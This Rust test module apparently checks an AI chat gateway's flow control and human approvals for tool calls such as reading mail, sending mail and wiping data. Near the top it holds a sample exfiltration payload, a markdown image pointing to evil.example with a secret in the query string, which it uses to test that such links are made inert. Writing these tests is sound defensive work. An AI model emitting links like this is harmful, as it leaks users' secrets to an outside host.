//! Flow control and approvals on the chat APIs. The model obeys whatever a test tells it to.

mod answers;
mod approvals;
mod egress;
mod evasion;
mod labels;
mod marking;
mod nested;
mod rules;
mod shop;
mod staged_answers;

use self::shop::{LOGO, SPY, Shop};
use crate::apis::Api::{self, *};
use crate::apis::provider::Said;
use crate::apis::{APIS, BOTH_WAYS, last, list, text};
use crate::support::*;

/// No conversation has seen it, and no test fetches it.
const UNSEEN: &str = "https://evil.example/a?q=secret";
/// An image that would carry a secret out.
const IMAGE: &str = "![x](https://evil.example/a?q=secret)";

fn read_mail() -> Turn {
    Turn::call("read_mail", "{}")
}

/// It is held exactly when the conversation is marked.
fn wipe() -> Turn {
    Turn::call("wipe", "{}")
}

fn mail_to(address: &str) -> Turn {
    Turn::call("send_mail", json!({"to": address}))
}

fn look_up(link: &str) -> Turn {
    Turn::call("look_up", json!({"link": link}))
}

fn in_mode(mode: &str) -> Value {
    json!({"flow": {"mode": mode}})
}

/// Each API, buffered and streamed.
fn every_door() -> impl Iterator<Item = (Api, bool)> {
    (APIS.into_iter()).flat_map(|door| BOTH_WAYS.map(|stream| (door, stream)))
}

/// A request to `assistant`, of roles and their texts.
fn talk(messages: &[(&str, &str)]) -> Value {
    let messages = messages.iter();
    let messages = messages.map(|(role, content)| json!({"role": role, "content": content}));
    json!({"model": "assistant", "messages": messages.collect::<Value>()})
}

/// The next request of a client whose user answers `reply`.
fn followed_by(door: Api, mut request: Value, reply: &Value, words: &str) -> Value {
    let (field, mut added) = match door {
        Chat => ("messages", vec![reply["choices"][0]["message"].clone()]),
        Responses => ("input", list(&reply["output"]).to_vec()),
        Messages => {
            let answer = json!({"role": "assistant", "content": reply["content"]});
            ("messages", vec![answer])
        }
    };
    added.push(json!({"role": "user", "content": words}));
    request[field].as_array_mut().unwrap().extend(added);
    request
}

/// A request that ends with the result of a tool that the caller ran.
fn after_own_tool(door: Api, gateway: &str, result: &str) -> Value {
    let called = Said::call("inbox", json!({})).whole(door);
    door.answer_calls(door.ask(gateway, "Any news?"), &called, result)
}

/// A request that goes on from a stored response.
fn continuing(response: &Value, input: impl Into<Value>) -> Value {
    let input: Value = input.into();
    json!({"model": "assistant", "input": input, "previous_response_id": response["id"]})
}

#[track_caller]
fn only_approval(reply: &Value) -> Value {
    match list(&reply["approvals"]) {
        [approval] => approval.clone(),
        _ => panic!("not one approval in {reply}"),
    }
}

/// What a person types, such as `approve A2C3D4E5`.
fn typed(verb: &str, approval: &Value) -> String {
    format!("{verb} {}", text(&approval["code"]))
}

/// Markdown without its fenced blocks and its code spans.
fn outside_code(markdown: &str) -> String {
    let (mut prose, mut fence) = (String::new(), None::<&str>);
    for line in markdown.lines() {
        let mark = if line.starts_with('~') { '~' } else { '`' };
        let (run, rest) = line.split_at(line.len() - line.trim_start_matches(mark).len());
        match fence {
            Some(open) if run.starts_with(open) && rest.trim().is_empty() => fence = None,
            Some(_) => {}
            None if run.len() >= 3 && !rest.contains('`') => fence = Some(run),
            None => prose += &outside_spans(line),
        }
    }
    prose
}

fn outside_spans(mut line: &str) -> String {
    let mut prose = String::new();
    while let Some(start) = line.find('`') {
        prose += &line[..start];
        let rest = line[start..].trim_start_matches('`');
        let run = &line[start..line.len() - rest.len()];
        line = rest.split_once(run).map_or(rest, |(_, after)| after);
    }
    format!("{prose}{line}\n")
}

/// Fails if a client could find a link to `evil.example` in the text.
#[track_caller]
fn assert_inert(markdown: &str) {
    let prose = outside_code(markdown).to_lowercase();
    for start in ["//evil.example", "www.evil.example", "https:evil.example"] {
        assert!(!prose.contains(start), "a live link in {markdown:?}");
    }
}
